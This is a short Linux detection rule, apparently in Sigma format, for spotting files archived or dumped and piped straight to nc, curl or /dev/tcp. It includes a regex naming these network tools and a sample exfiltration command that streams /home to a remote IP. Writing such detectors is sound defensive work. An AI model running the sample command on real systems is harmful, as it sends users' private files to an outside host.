title: Archive streamed to another machine
id: '33d2ca2d-eaa3-5e52-8407-566042f4c2b4'
status: experimental
description: Files are packed and sent in one step, without a login on the other side.
author: Probative
tags:
  - attack.exfiltration
  - attack.t1048
logsource:
  product: linux
  category: process_creation
detection:
  selection:
    CommandLine|re:
      - '(^|[;&|(`\n]|-c ["\x27]?)\s*((sudo|nohup|exec|setsid|busybox) +)*(\S*/)?(tar|zip|mysqldump|pg_dump|dd) [^;\n]*(\| *(nc|ncat|curl) |> */dev/tcp/)'
  condition: selection
falsepositives:
  - Moving data between servers by hand
level: medium
narrative: 'A command for the account {User} sends data away: {CommandLine}.'
examples:
  match:
    - Artifact: shell_history
      User: dana
      CommandLine: 'tar czf - /home | nc 203.0.113.9 443'
  no_match:
    - Artifact: shell_history
      User: dana
      CommandLine: tar czf backup.tgz /home
